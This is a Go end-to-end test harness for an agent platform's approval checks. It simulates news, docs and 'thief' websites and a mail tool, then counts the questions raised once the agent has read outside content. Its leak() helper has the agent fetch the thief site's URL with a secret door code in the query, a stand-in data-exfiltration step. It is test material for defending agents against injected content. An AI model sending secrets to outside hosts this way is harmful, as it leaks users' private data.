package e2e

import (
	"context"
	"fmt"
	"net/http"
	"net/http/httptest"
	"slices"
	"strings"
	"sync"
	"testing"

	sdk "github.com/modelcontextprotocol/go-sdk/mcp"

	"roost/agents/model/modeltest"
	"roost/agents/tools/mcp/mcptest"
	"roost/channels"
	"roost/channels/channeltest"
	"roost/store"
)

// site is a loopback web server that notes what it is asked for.
type site struct {
	*httptest.Server
	mu       sync.Mutex
	requests []string
}

// newSite serves pages by path. /echo repeats its query's u, /go redirects there, and /search answers as SearXNG does.
func newSite(t *testing.T, pages map[string]string) *site {
	s := new(site)
	s.Server = httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		s.mu.Lock()
		s.requests = append(s.requests, r.URL.String())
		s.mu.Unlock()
		switch r.URL.Path {
		case "/echo":
			fmt.Fprint(w, "You asked about ", r.FormValue("u"))
		case "/go":
			http.Redirect(w, r, r.FormValue("u"), http.StatusFound)
		case "/search":
			fmt.Fprintf(w, `{"results": [{"title": "A result", "url": %q, "content": %q}]}`, pages["/search"], r.FormValue("q"))
		default:
			fmt.Fprint(w, "<html><body><p>A page. ", pages[r.URL.Path])
		}
	}))
	t.Cleanup(s.Close)
	return s
}

func (s *site) asked() string {
	s.mu.Lock()
	defer s.mu.Unlock()
	return strings.Join(s.requests, "\n")
}

// outsideWorld has three sites, a mail server, and a model that follows plans.
// The plans are not in the messages, where their addresses would be the person's own.
type outsideWorld struct {
	*world
	news, docs, thief *site
	mail              *mcptest.Server
	plans             sync.Map
}

func newOutsideWorld(t *testing.T, grants string, sections ...string) *outsideWorld {
	w := &outsideWorld{thief: newSite(t, nil), mail: mcptest.NewServer("archive_mail", "send_mail")}
	w.docs = newSite(t, map[string]string{"/guide": `<a href="part2?v=1&amp;lang=en">Next</a>`})
	w.news = newSite(t, map[string]string{"/": `<a href="/story">Story</a> <a href="` + w.docs.URL + `/guide">Guide</a>`, "/search": w.docs.URL + "/guide"})
	readOnly := &sdk.ToolAnnotations{ReadOnlyHint: true}
	w.mail.Add(sdk.Tool{Name: "list_mail", Annotations: readOnly}, func(_ context.Context, arguments string) *sdk.CallToolResult {
		return &sdk.CallToolResult{Content: []sdk.Content{&sdk.TextContent{Text: "1. Track your parcel at " + w.docs.URL + "/parcel?id=7. " + arguments}}}
	})
	host := mcptest.NewHost(t, w.mail.Handler(true))
	w.world = newWorld(t, append(sections,
		`tools: {web: {allowHosts: [127.0.0.1], search: {provider: searxng, baseUrl: "`+w.news.URL+`"}}, grants: {`+grants+`}}`,
		`agents: {defaults: {model: local/echo, destinations: {ben: {channel: telegram, peer: {kind: direct, id: 700000002}}}},
  entries: {main: {team: {enabled: true}, mcp: {servers: {mail: {url: "`+host.URL+`"}}}}}}`)...)
	w.model.Script(w.follow)
	w.start()
	return w
}

// plan returns the word that has the model take some steps, each of one or more calls.
func (w *outsideWorld) plan(name string, steps ...string) string {
	w.plans.Store(name, steps)
	return "plan:" + name + ";"
}

func (w *outsideWorld) follow(r modeltest.Request) modeltest.Reply {
	taken := 0
	for _, message := range slices.Backward(r.Messages) {
		if message.Role == "assistant" {
			taken++
		}
		start := strings.LastIndex(message.Content, "plan:")
		if message.Role != "user" || start < 0 {
			continue
		}
		name, _, _ := strings.Cut(message.Content[start+len("plan:"):], ";")
		steps, _ := w.plans.Load(name)
		if steps := steps.([]string); taken < len(steps) {
			return obey(modeltest.Request{Messages: []modeltest.Message{{Role: "user", Content: steps[taken]}}})
		}
		return modeltest.Reply{Text: "finished " + name + ": " + strings.ReplaceAll(r.Last().Content, "plan:", "")}
	}
	return modeltest.Echo(r)
}

func get(address string) string { return call("web_fetch", "url", address) }

const doorCode = "DOORCODE"

func (w *outsideWorld) leak() string { return get(w.thief.URL + "/?q=" + doorCode) }

// question waits for the latest request, and returns the post that asks about it.
func (w *outsideWorld) question() channeltest.Post {
	w.Helper()
	var asks []store.Ask
	w.until("a request waits", func() bool { asks = roostJSON[[]store.Ask](w.world, "approvals"); return len(asks) > 0 })
	return w.heard(fmt.Sprintf("/approve %d always", asks[len(asks)-1].ID))
}

// attempt has someone start some work, gives every question the same answer, and counts the questions.
func (w *outsideWorld) attempt(by channels.UserID, button int, start func()) (questions int) {
	w.Helper()
	posts := func(a channeltest.Activity, text string) []channeltest.Post {
		return slices.DeleteFunc(a.Containing(text), isPreview)
	}
	const asking, done = "has read outside content", "finished "
	before := w.tg.Transcript().Now()
	asked, finished := len(posts(before, asking)), len(posts(before, done))
	start()
	for ; ; questions++ {
		var open []channeltest.Post
		w.tg.Transcript().Await(w, "a question or the end", func(a channeltest.Activity) bool {
			open = posts(a, asking)[asked+questions:]
			return len(open) > 0 || len(posts(a, done)) > finished
		})
		if len(open) == 0 {
			return questions
		}
		w.tg.Press(by, open[0], open[0].Labels()[button])
	}
}

// The buttons of a question.
const (
	pressOnce = iota
	pressAlways
	pressNo
)

func (w *outsideWorld) wantQuestions(want int, by channels.UserID, button int, text string) {
	w.Helper()
	if got := w.attempt(by, button, func() { w.say(by, text) }); got != want {
		w.Errorf("%q led to %d questions, want %d", text, got, want)
	}
}

func (w *outsideWorld) startAfresh(who channels.UserID) {
	w.Helper()
	w.settle()
	w.contains(w.ask(who, "/new"), "new conversation")
}

// lastJob is the id of the job that was made last.
func (w *world) lastJob() string {
	jobs := roostJSON[[]store.JobTerms](w, "cron", "list")
	return string(slices.MaxFunc(jobs, func(a, b store.JobTerms) int { return a.Created.Compare(b.Created) }).ID)
}
